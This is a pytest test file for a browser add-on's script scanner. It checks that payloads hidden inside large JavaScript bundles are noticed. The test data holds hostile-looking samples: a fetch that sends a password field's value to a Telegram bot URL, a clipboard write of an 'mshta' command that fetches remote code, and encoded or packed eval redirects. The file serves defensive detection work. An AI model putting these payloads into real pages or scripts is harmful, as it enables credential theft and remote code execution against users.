import pytest

from addon.wire.bundles import ALWAYS_READ_BYTES, is_worth_reading
from features.content import Content, Media
from model.script_rules import assess_script
from tests.features.script.wrappers import ENCODINGS, atob, packed

LEAVE = 'window.location.href = "https://next.test/in"'
LIBRARY = (
    'function a(b){location.href=b;return JSON.parse(atob(b))};var g=Function("return this")(),'
    'f=document.createElement("iframe"),c=String.fromCharCode(g.n),m=["powershell","bash"];eval(f.code);'
) * 6000


def test_a_small_file_is_always_read_and_an_ordinary_bundle_is_not():
    assert is_worth_reading(LIBRARY[:ALWAYS_READ_BYTES].encode())
    assert not is_worth_reading(LIBRARY.encode())


@pytest.mark.parametrize(
    "payload",
    [
        "fetch('https://api.telegram.org/bot0:none/sendMessage?text=' + password.value)",
        "navigator.clipboard.writeText('mshta https://a.test/v')",
        f"a.href = url({atob(b'PK\3\4' + bytes(99))})",
        packed(LEAVE),
        *(f"var s = {atob(' ' * shift + LEAVE)}; run(s)" for shift in range(3)),
        *(
            f"eval({wrap(LEAVE)})"
            for name, wrap in ENCODINGS.items()
            if name not in ("base64 by member", "shifted codes", "shifted letters")
        ),
    ],
)
def test_a_payload_is_noticed_wherever_it_is_in_a_bundle(payload):
    for place in (0, ALWAYS_READ_BYTES - 20, len(LIBRARY)):
        assert is_worth_reading((LIBRARY[:place] + payload + LIBRARY[place:]).encode())


@pytest.mark.parametrize("charset", ["utf-16-le", "utf-16-be"])
def test_a_file_that_the_quick_pass_cannot_spell_is_read(charset):
    assert is_worth_reading(LIBRARY.encode(charset))


def test_the_rules_read_a_bundle_to_its_end():
    script = f"{LIBRARY}eval({atob(LEAVE)})".encode()
    assert assess_script(Content(LIBRARY.encode(), Media.SCRIPT)).action == "allow"
    assert assess_script(Content(script, Media.SCRIPT)).action == "warn"
